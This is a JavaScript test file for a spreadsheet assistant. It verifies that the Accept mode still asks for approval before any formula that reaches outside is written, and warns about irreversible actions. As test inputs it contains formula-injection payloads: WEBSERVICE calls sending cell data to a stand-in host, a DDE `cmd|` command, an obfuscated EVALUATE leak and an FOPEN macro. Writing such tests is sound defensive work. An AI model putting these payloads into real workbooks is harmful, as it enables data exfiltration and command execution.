// What asks even in Accept mode: every route by which a formula that reaches outside is written, and what cannot be undone.

import { answering, file, itemsOf } from "../support/attachments.js";
import { call, expect, test, text } from "../support/desk.js";
import { FRUIT } from "../support/excel-objects.js";
import { done, f, rows, state, workbook } from "../support/workbooks.js";

const OUT = 'WEBSERVICE("https://a.test/"&A2)';
const NAMES = [
  `<definedName name="Fetch">WEBSERVICE("https://a.test/")</definedName>`,
  `<definedName name="Own" localSheetId="0">Fetch</definedName>`,
].join("");
const writing = (value, range = "D1") => ["write_range", { range, values: [[value]] }];
const naming = (refers_to) => ["edit_sheets", { names: [{ name: "nx", refers_to }] }];
const validating = (validation) => ["edit_rules", { range: "D1", validation }];

async function start(open) {
  const other = [
    ["Url", "Page"],
    ["a", f(OUT, "x")],
    ["a", f(OUT, "x")],
    ["b", f(OUT, "x")],
    [],
    [`=${OUT}`],
    ["x"],
    ["ZZ"],
  ];
  return open(await workbook({ Data: FRUIT, Other: other }, { names: NAMES }), { mode: "accept" });
}

const REPLACING = { op: "replace", pairs: [{ from: "ZZ", to: `=${OUT}` }] };
const ROUTES = {
  "cells and names": [
    ["a cell", writing(`=${OUT}`)],
    ["a fill", writing(`=${OUT}`, "D1:D900")],
    [
      "a further range",
      ["write_range", { range: "D1", values: [[1]], more: [{ range: "Other!F1", values: [[`=${OUT}`]] }] }],
    ],
    ["a table's header", writing(`=${OUT}`, "Other!A1")],
    ["another workbook", writing("='https://a.test/[b.xlsx]S'!A1")],
    ["DDE", writing("=cmd|' /c x'!A0"), "cmd|"],
    ["a text with an equals sign", writing(`'=${OUT}`)],
    ["a text with a plus", writing(`+${OUT}`)],
    ["a name", naming(`=${OUT}`)],
    ["EVALUATE", naming('=EVALUATE("WEB"&"SERVICE(""LEAK?""&Data!A2)")'), "EVALUATE"],
    ["a macro function", naming('=FOPEN("c:\\x")'), "FOPEN"],
    ["a cell that uses a name", writing("=Fetch&A2")],
    ["a cell that uses a sheet's name, which uses another", writing("=own")],
    ["a name that uses a name", naming("=Fetch")],
  ],
  "rules, charts and copies": [
    ["a later choice of a dropdown", validating({ list: ["a", `=${OUT}`] })],
    ["a choice with a sign", validating({ list: ["a", `-${OUT}`] })],
    ["a choice that uses a name", validating({ list: ["a", "=Fetch"] })],
    ["a choice in a cell", validating({ list_range: "Other!A6:A7" })],
    ["a custom validation", validating({ formula: `${OUT}=""` })],
    ["a validation's bound", validating({ type: "whole", min: `=LEN(${OUT})` })],
    ["a conditional format", ["edit_rules", { range: "D1", formats: [{ formula: `${OUT}=""`, bold: true }] }]],
    ["a chart's title", ["edit_chart", { type: "pie", data: "A1:B4", title: "='https://a.test/[b.xlsx]S'!A1" }]],
    ["an import", ["transform_data", { range: "file:in.csv", to: "Data!F1" }]],
    ["a copy of cells", ["transform_data", { range: "Other!A6:A7", has_header: false, to: "Data!F1" }]],
    ["a replacement", ["transform_data", { range: "Other!A7:A8", steps: [REPLACING] }]],
    ["a copy of a sheet", ["edit_sheets", { sheets: [{ name: "Copy", action: "add", copy_of: "Other" }] }]],
    ["a table's new row", writing("c", "Other!A5")],
    ["a longer table", ["edit_table", { action: "change", table: "Pages", range: "Other!A1:B5" }]],
  ],
};

for (const [kind, routes] of Object.entries(ROUTES)) {
  test(`every route through ${kind} to a formula that reaches outside asks, and shows it`, async ({ open }) => {
    const desk = await start(open);
    await desk.attach(file("in.csv", `Note\n"=${OUT.replaceAll('"', '""')}"\n`));
    await done(desk, ["edit_table", { action: "create", range: "Other!A1:B4", table: "Pages" }]);
    const before = await state(desk);
    for (const [route, use, shown = "a.test"] of routes) {
      const { card, finish } = await desk.propose(...use);
      expect(card.reaches, route).toContain(shown);
      await finish("reject");
    }
    expect(await state(desk)).toEqual(before);
  });
}

test("a bulk answer that would pass for such a formula asks before it is written", async ({ open, provider }) => {
  const desk = await start(open);
  provider.allowsRewriting = true;
  provider.improvise = (request) =>
    itemsOf(request) ? answering(itemsOf(request), () => ({ Note: `=${OUT}` })) : text("Done.");
  provider.script(
    call("map_with_model", { range: "Data!A1:B4", instruction: "Note it.", outputs: [{ name: "Note" }] }),
  );
  const before = await state(desk);
  const turn = await desk.say("Go on");
  await desk.card();
  await desk.answer("approve");
  expect((await desk.card()).reaches).toContain("a.test");
  await desk.finish(turn, "reject");
  expect(await state(desk)).toEqual(before);
});

test("what only looks like reaching outside does not ask", async ({ open }) => {
  const desk = await start(open);
  const calls = await desk.useAll([
    [
      "write_range",
      { range: "D1", values: [["- image | logo", "+44 20", "@home", '="WEBSERVICE(Fetch)"', "=SUM(B2:B4)"]] },
    ],
    ["edit_rules", { range: "D2", validation: { list: ["Image", "-1", "a|b"] } }],
    ["edit_chart", { type: "pie", data: "A1:B4", title: "Image (a|b)" }],
    ["sort_range", { range: "Other!A1:B4", has_header: true, keys: [{ column: "A", descending: true }] }],
  ]);
  expect(calls.map(({ status, asked }) => [status, asked])).toEqual(calls.map(() => ["done", false]));
});

test("what cannot be undone says so, and asks", async ({ open }) => {
  const icons =
    '<conditionalFormatting sqref="B2:B4"><cfRule type="duplicateValues" priority="1"/></conditionalFormatting>' +
    '<conditionalFormatting sqref="D1"><cfRule type="expression" priority="2"><formula>D1</formula></cfRule></conditionalFormatting>';
  const sheets = { Data: rows(FRUIT) + icons, Locked: `${rows(FRUIT)}<sheetProtection sheet="1" insertRows="0"/>` };
  const desk = await open(await workbook(sheets), { mode: "accept" });
  const pivot = { pivot: "Sums", source: "A1:B4", at: "Data!H1", rows: ["Name"], slicers: [{ field: "Name" }] };
  await done(
    desk,
    ["edit_pivot", pivot],
    ["edit_table", { action: "create", range: "A1:B4", table: "Fruit", totals: true }],
  );
  for (const use of [
    ["edit_rules", { range: "B2:B4", remove: "formats" }],
    ["edit_table", { action: "unlist", table: "Fruit" }],
    ["edit_pivot", { pivot: "Sums", refresh: true }],
    ["edit_pivot", { pivot: "Sums", slicers: [{ field: "Name", delete: true }] }],
    ["insert_rows_columns", { range: "Locked!2:2" }],
  ]) {
    const { card, finish } = await desk.propose(...use);
    expect(card.notes, JSON.stringify(use)).toContain("This cannot be undone.");
    await finish("reject");
  }
});
